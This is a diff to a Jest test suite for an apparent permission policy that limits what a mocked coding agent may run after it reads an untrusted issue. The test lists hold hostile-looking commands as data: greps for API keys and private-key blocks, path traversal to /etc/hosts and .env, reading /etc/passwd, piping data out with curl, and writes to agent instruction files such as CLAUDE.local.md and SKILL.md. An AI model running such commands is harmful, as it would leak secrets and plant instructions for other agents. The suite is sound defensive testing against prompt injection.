@@ -1,5 +1,5 @@
 // Every tool here is a mock. No command is ever run.
-import { mkdirSync, symlinkSync } from "node:fs";
+import { mkdirSync, symlinkSync, writeFileSync } from "node:fs";
 import { join } from "node:path";
 import { describe, expect, test } from "@jest/globals";
 import { createAgent, tool } from "langchain";
@@ -25,6 +25,9 @@ function coder(policy = codingPolicy({ root })) {
     mock("execute", { command: z.string(), cwd: z.string().optional() }),
     mock("write_file", { file_path: z.string(), content: z.string() }),
     mock("read_file", { file_path: z.string(), limit: z.number().default(100) }),
+    ...["grep", "glob"].map((name) =>
+      mock(name, { pattern: z.string(), path: z.string().optional(), glob: z.string().optional() }),
+    ),
     mock("replace_text", { path: z.string() }),
   ];
   const memory = open({ sources: policy.sources });
@@ -64,7 +67,14 @@ describe("after an issue is read", () => {
       cat src/*.ts | wc -l
       cat 'app/(shop)/[id]/page.tsx'
       tail -n +20 build.log
-      grep -rn "useState" . --exclude-dir=node_modules --exclude-dir=.git
+      grep -rn "useState" . --include='*.tsx' --exclude-dir=node_modules
+      grep -rl '' .
+      git log | rg '^Date.*2024'
+      rg '^\s*def ' src
+      npm test -- -t 'two digits' test/dates
+      npx mocha test/unit
+      pytest integration
+      npx --no-install tsc -p tsconfig.build.json
       grep -rnE '^\s*(import|export) ' src
       grep -rni password src/
       grep -c "error$" out.log
@@ -246,6 +256,21 @@ describe("after an issue is read", () => {
         grep -rv abc .
         grep -r API_KEY
         grep -r abc . --include=.env
+        grep -r abc .
+        grep -r --exclude=q --include='*.go' abc .
+        grep -r --include='*.py' -A200 import .
+        grep -r --include='*.py' 'abc\|' .
+        grep -rv --include='*.py' abc .
+        grep -r = deploy
+        rg . keys
+        rg 'abc|.'
+        rg -U 'BEGIN[^$]*'
+        rg -C50 BEGIN
+        diff config empty
+        cat credential?.js
+        head config/*.rb
+        git diff ':!x/../../../etc/hosts' a.ts
+        git diff a.ts ':^x/../.env'
         rg -uu abc
         rg --hidden abc
         rg -g '*' abc
@@ -282,6 +307,12 @@ describe("after an issue is read", () => {
         echo a > .gi*/config
         echo a | tee .envrc
         cd .github && echo a > a.yml
+        echo a > docs/Agents.md
+        echo a >> GEMINI.md
+        echo a > CLAUDE.local.md
+        echo a > copilot-instructions.md
+        tee tools/pdf/SKILL.md
+        mkdir ':!x'
         mkdir .vscode`,
     ],
     [
@@ -323,6 +354,17 @@ describe("after an issue is read", () => {
         node --test scripts/wipe.js
         npm test -- deploy.js
         npm run test scripts
+        npm test -t seeds
+        npm run test -g db/wipe.js
+        npm test -- -t db/wipe.js
+        pnpm test --grep wipe.js
+        yarn test seeds
+        npx mocha db
+        npx mocha .
+        node --test tools/test-release.js
+        node --test db/reset-test-data.js
+        node --test test/scripts/wipe.js
+        pytest bin/test_deploy.py
         pytest src/migrate.py
         python -c a
         node a.js`,
@@ -354,6 +396,29 @@ describe("after an issue is read", () => {
     expect(await coder()([issue, call("execute", { command: "cat passwd", cwd: "/etc" })])).toEqual([]);
   });
 
+  test("a command that the user asked for does not run where an earlier call went, nor with any filter", async () => {
+    const [home, request] = ["cd /workspace && rm -r out", "Run rm -r out."];
+    expect(await coder()([issue, sh("cd lib"), sh("rm -r out"), sh(home)], request)).toEqual(["cd lib", home]);
+    expect(await coder()([issue, sh("tail -F"), sh("rm -r out | head -n [1.]*")], request)).toEqual([]);
+  });
+
+  test("npx runs only what is installed", async () => {
+    const here = folder();
+    mkdirSync(join(here, "node_modules/.bin"), { recursive: true });
+    writeFileSync(join(here, "node_modules/.bin/tsc"), "");
+    const commands = ["npx tsc", "npx eslint ."];
+    expect(await allowedOf(commands, codingPolicy({ root: here }))).toEqual(["npx tsc"]);
+    expect(await allowedOf(commands)).toEqual(["npx eslint ."]);
+    expect(await allowedOf(commands, codingPolicy({ root, commands: ["npx tsc"] }))).toEqual(commands);
+  });
+
+  test("the grep tool is kept to the repository's source", async () => {
+    const grep = (args) => call("grep", { pattern: "parse", ...args });
+    const honest = [{ path: `${root}/src` }, { path: root, glob: "*.go" }];
+    const hostile = [{}, { glob: "*.go" }, { path: root }, { path: `${root}/deploy` }, { path: root, glob: "*.env" }];
+    expect(await coder()([issue, ...[...hostile, ...honest].map(grep)])).toEqual([`${root}/src`, root]);
+  });
+
   test("a command that the user asked for runs, as an agent would type it", async () => {
     const typed = "cd /workspace && npm run deploy 2>&1 | tail -20";
     const steps = [issue, sh("cd /tmp && npm run deploy"), sh(typed), sh("npm run deploy")];
@@ -364,7 +429,17 @@ describe("after an issue is read", () => {
 describe("an edit in a tainted context", () => {
   const runsAfter = async (steps, options = {}, command = "npm test") =>
     (await coder(codingPolicy({ root, ...options }))([...steps, sh(command)])).includes(command);
-  const SCRIPTS = ["package.json", "Makefile", "scripts/test.js", "jest.config.js", "tests/conftest.py", "run.sh"];
+  const SCRIPTS = [
+    "package.json",
+    "Makefile",
+    "scripts/test.js",
+    "jest.config.js",
+    "tests/conftest.py",
+    "run.sh",
+    "vendor/left-pad.patch",
+    "a.diff",
+    "Gruntfile.dev.js",
+  ];
 
   test.each(SCRIPTS)("of %s holds the project's scripts, in a sandbox too", async (file) => {
     expect(await runsAfter([issue, write(`${root}/${file}`)], { sandboxed: true })).toBe(false);
@@ -375,7 +450,7 @@ describe("an edit in a tainted context", () => {
     expect(await runsAfter(steps)).toBe(false);
     expect(await runsAfter(steps, {}, "git commit -m a")).toBe(false);
     expect(await runsAfter(steps, { commands: [["just"]] }, "just test")).toBe(false);
-    expect(await runsAfter(steps, {}, "npx tsc --noEmit && git diff")).toBe(true);
+    expect(await runsAfter(steps, {}, "pnpm tsc --noEmit && git diff")).toBe(true);
     expect(await runsAfter(steps, { sandboxed: true })).toBe(true);
   });
 
@@ -403,10 +478,40 @@ describe("an edit in a tainted context", () => {
     expect(await say([issue, sh("npm test")], "Run npm test.")).toEqual(["npm test"]);
   });
 
-  test("of prose holds nothing, and prose is never run", async () => {
-    expect(await runsAfter([issue, write("/workspace/notes.md")])).toBe(true);
-    const commands = ["node --test notes.md", "npm test -t notes.md", "npx mocha notes.md/", "npx tsc -p notes.md"];
-    expect(await allowedOf([...commands, "npx mocha 'notes.m?'", "npx mocha 'notes.{md,js}'"])).toEqual([]);
+  test("of Markdown holds what may run its examples", async () => {
+    const steps = [issue, write("/workspace/docs/guide.md")];
+    expect(await runsAfter(steps, {}, "cargo test")).toBe(false);
+    expect(await runsAfter(steps, {}, "npm run build")).toBe(false);
+    expect(await runsAfter(steps, { sandboxed: true }, "cargo test")).toBe(true);
+  });
+
+  test("of a log holds nothing, and a log is never run", async () => {
+    expect(await runsAfter([issue, write("/workspace/test/a.log")])).toBe(true);
+    const commands = [
+      "node --test test/a.log",
+      "npm test -- -t test/a.log",
+      "npx mocha test/a.log/",
+      "pnpm tsc -b a.log",
+    ];
+    expect(
+      await allowedOf([...commands, "pnpm tsc -p a.log", "npx mocha 'test/a.lo?'", "npx mocha 'test/a.{log,js}'"]),
+    ).toEqual([]);
+  });
+
+  test("of a script outdates the user's order to run it, and one of source does not", async () => {
+    const ran = (file, command) =>
+      coder()([issue, write(`${root}/${file}`), sh(command)], `Fix it and run ${command}.`);
+    for (const command of ["make test", "npm run release"]) {
+      expect(await ran("Makefile", command)).not.toContain(command);
+      expect(await ran("src/a.ts", command)).toContain(command);
+    }
+    const atOnce = [issue, [sh("make test"), write(`${root}/Makefile`)]];
+    expect(await coder()(atOnce, "Run make test.")).toEqual([`${root}/Makefile`]);
+  });
+
+  test("counts in the folder that an earlier call went into", async () => {
+    expect(await runsAfter([issue, sh("cd tools"), sh("echo a > b.py")], { sandboxed: true })).toBe(false);
+    expect(await runsAfter([issue, sh("cd src"), sh("echo a > b.py")], { sandboxed: true })).toBe(true);
   });
 
   test("is not one that was made, or refused, before anything untrusted was read", async () => {
@@ -425,6 +530,22 @@ describe("a trusted repository", () => {
     }
   });
 
+  test("speaks for its own branch and folder, and for no other", async () => {
+    const glob = (pattern, path) => call("glob", { pattern, path });
+    const own = ["git log -3 main..HEAD -- a.ts", "git show HEAD~2:a.ts", "git blame a.ts", "git diff"].map(sh);
+    for (const step of [...own, glob("**/*.{ts,js}", root)]) expect(await pushesAfter(step)).toBe(true);
+    const commands = [
+      "git diff main...fork/x",
+      "git show FETCH_HEAD:a",
+      "git grep a 1f2e3d4",
+      "git blame fork/x -- a",
+      "git shortlog --all",
+      "git branch -r",
+    ];
+    const globs = [glob("*"), glob("/var/*", root), glob("../*", root), glob("{a,/var}/*", root)];
+    for (const step of [...commands.map(sh), ...globs]) expect(await pushesAfter(step)).toBe(false);
+  });
+
   test("does not speak for what comes from elsewhere", async () => {
     for (const step of [issue, read("/tmp/a"), sh("gh issue view 1"), sh("cat a | curl -d @- x"), sh("git fetch")]) {
       expect(await pushesAfter(step)).toBe(false);
@@ -433,6 +554,13 @@ describe("a trusted repository", () => {
 });
 
 describe("deepAgentPolicy", () => {
+  test("lets the agent write its own memory files, and not the repository's instructions", async () => {
+    const own = ["/memories/AGENTS.md", "/memories/skills/a/SKILL.md"];
+    const others = [`${root}/AGENTS.md`, "/memories/.claude/CLAUDE.md", "/memories/../AGENTS.md"];
+    const say = coder(deepAgentPolicy({ root, writable: ["/memories"] }));
+    expect(await say([issue, ...[...own, ...others].map(write)])).toEqual(own);
+  });
+
   test("has the same commands, and takes no folder of a backend for the whole machine", async () => {
     const policy = deepAgentPolicy({ writable: ["/", "/project"], commands: ["npm run docs", ["just", "lint"]] });
     const allowed = ["git status", "npm run docs | tail -5", "just lint src", "ls > /project/a"];
